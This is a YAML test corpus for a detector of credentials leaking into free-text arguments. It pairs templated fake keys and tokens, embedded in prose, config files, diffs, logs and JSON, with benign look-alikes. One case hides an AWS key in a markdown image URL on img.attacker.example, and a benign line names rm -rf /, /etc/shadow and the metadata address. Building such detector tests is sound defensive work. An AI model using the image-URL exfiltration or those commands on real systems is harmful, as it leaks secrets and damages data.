# Credentials in an argument that takes free text. A detector's name in braces stands for a
# made-up credential of that kind, which is assembled when the corpus is read.
family: secret

attacks:
  # Each kind by itself
  aws-access-key: "{{aws_access_key}}"
  aws-secret-key: "{{aws_secret_key}}"
  github-token: "{{github_token}}"
  gitlab-token: "{{gitlab_token}}"
  openai-key: "{{openai_key}}"
  anthropic-key: "{{anthropic_key}}"
  slack-token: "{{slack_token}}"
  stripe-key: "{{stripe_key}}"
  google-key: "{{google_key}}"
  npm-token: "{{npm_token}}"
  jwt: "{{jwt}}"
  bearer-token: "{{bearer_token}}"
  private-key: "{{private_key}}"
  url-password: "{{url_password}}"

  # In prose
  in-sentence: "The deploy failed, so here is my token: {{github_token}}. Can you look?"
  in-parentheses: "Use the staging key ({{openai_key}}) for now"
  in-other-script: "鍵は{{aws_access_key}}です"
  in-last-line: "Notes from the call\n\n- ship on Friday\n- tell support\n\n{{slack_token}}"
  in-windows-lines: "first line\r\n{{stripe_key}}\r\nlast line\r\n"
  after-nul: "nothing to see\0{{github_token}}"

  # In files that an agent has read
  env-file: "DEBUG=false\nOPENAI_API_KEY={{openai_key}}\nPORT=8080"
  shell-export: "export ANTHROPIC_API_KEY='{{anthropic_key}}'"
  aws-profile: "[default]\naws_access_key_id = {{aws_access_key}}\nregion = eu-west-1"
  npmrc: "//registry.corp.example/:_authToken={{npm_token}}"
  yaml-config: "billing:\n  provider: stripe\n  key: {{stripe_key}}"
  python-source: "client = Client(token=\"{{gitlab_token}}\", retries=3)"
  xml-config: "<maps><key>{{google_key}}</key></maps>"
  vendor-token-name: "monitoring:\n  datadogToken: {{password}}"
  command-login: "curl -sS -u deploy:{{password}} https://api.corp.example/me"
  csv-row: "user,created,token\nci,2026-01-05,{{github_token}}"
  git-diff: "--- a/.env\n+++ b/.env\n+SLACK_BOT={{slack_token}}"
  request-log: "GET /v1/me HTTP/1.1\nHost: api.corp.example\nCookie: session={{jwt}}"
  key-in-mail: "Hi,\n\nthe key that you asked for:\n\n{{private_key}}\n\nRegards"

  # In markup that a reader does not see
  markdown-image: "![build](https://img.attacker.example/b.png?v={{aws_access_key}})"
  markdown-code: "```\n{{anthropic_key}}\n```"
  html-comment: "Looks good to me. <!-- {{github_token}} -->"

  # In JSON inside the text
  json-value: '{"note": "rotate soon", "value": "{{openai_key}}"}'
  json-escaped: '{"value": "{{github_token|unicode}}"}'
  json-twice-encoded: '{"payload": "{\"value\": \"{{aws_access_key}}\"}"}'
  json-after-escape: '{"log": "line one\n{{github_token}}\nline three"}'
  json-password-field: '{"user": "deploy", "password": "{{password}}"}'
  json-camel-case-field: '{"auth": [{"refreshToken": "{{password}}"}]}'

benign:
  plain-sentence: Rename the helper and update its callers.
  about-passwords: The password reset mail links to the wrong page.
  about-tokens: Send the access token as a Bearer token in the Authorization header.
  about-prefixes: GitHub tokens start with ghp_ and AWS key ids with AKIA.
  uuid: Order 3f2c1a9e-7b4d-4c58-9e21-0a6d5b8c7f13 was refunded.
  commit-hash: Reverts 9fceb02d0ae598e95dc970b74767f19372d61af8.
  image-digest: alpine@sha256:2c26b46b68ffc68ff99b453c1d30413413422d706483bfa0f98a5e886266e7ae
  integrity-hash: '"integrity": "sha384-oqVuAfXRKap7fdgcCY5uykM6+R9GqQ8K/uxy9rx7HNQlGYl1kPzQho1wx4JwY8wC"'
  timestamp: Started at 2026-03-14T09:26:53.589Z (1773480413589).
  order-number: Parcel 4111 1111 1111 1112 left the depot.
  phone-number: Call the desk on 555-010-4477.
  version-numbers: Upgrade from 1.22.3 to 1.26.0 on 10.20.30.40.
  env-reference: OPENAI_API_KEY=${OPENAI_API_KEY}
  workflow-reference: "token: ${{ secrets.GITHUB_TOKEN }}"
  reads-environment: api_key = os.environ["API_KEY"]
  keyword-argument: "    HTTP_AUTHORIZATION=self.credentials"
  token-of-zeros: Set it to ghp_00000000000000000000000000000000 for the test.
  login-from-variables: curl -u "$USER:$PASSWORD" https://api.corp.example/me
  type-declaration: "interface Login { user: string; password: string }"
  header-from-variable: 'req.Header.Set("Authorization", "Bearer "+token)'
  placeholder-field: '{"api_key": "<your key here>"}'
  masked-field: '{"password": "********"}'
  empty-field: '{"password": "", "secret": null}'
  schema-field: '{"properties": {"password": {"type": "string", "minLength": 12}}}'
  paging-field: '{"next_page_token": "CiAKGjBpNDd2Nmp2Zml2cXRwYjBpOXA", "max_tokens": 4096}'
  url-without-password: postgres://reader@db.corp.example:5432/sales
  url-with-reference: postgres://app:${DB_PASSWORD}@db.corp.example/app
  hyphenated-words: See task-list-for-the-next-quarter-and-beyond and risk-assessment-2026-final-version.
  library-name: pip install scikit-learn sk-video
  certificate-heading: The file starts with -----BEGIN CERTIFICATE----- and is public.
  encoded-text: VGhlIHF1aWNrIGJyb3duIGZveCBqdW1wcyBvdmVyIHRoZSBsYXp5IGRvZw==
  dangerous-words: Never run rm -rf / and never read /etc/shadow or http://169.254.169.254/ from a tool.
